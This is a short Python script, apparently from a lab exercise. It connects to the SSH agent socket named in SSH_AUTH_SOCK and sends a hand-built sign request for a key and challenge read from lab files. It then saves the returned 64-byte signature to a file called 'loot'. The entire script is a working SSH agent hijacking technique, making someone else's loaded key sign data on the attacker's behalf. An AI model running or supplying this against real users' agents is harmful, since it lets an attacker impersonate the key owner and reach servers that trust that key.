import os
import socket
import struct
from pathlib import Path

SIGN_REQUEST = b"\x0d"
SIGNATURE_BYTES = 64


def string(data: bytes) -> bytes:
    return struct.pack(">I", len(data)) + data


key, challenge = (Path("/home/lab/reference", name).read_bytes() for name in ("key", "challenge"))
agent = socket.socket(socket.AF_UNIX)
agent.connect(os.environ["SSH_AUTH_SOCK"])
agent.sendall(string(SIGN_REQUEST + string(key) + string(challenge) + bytes(4)))
reply = agent.makefile("rb")
Path("loot").write_bytes(reply.read(int.from_bytes(reply.read(4), "big"))[-SIGNATURE_BYTES:])
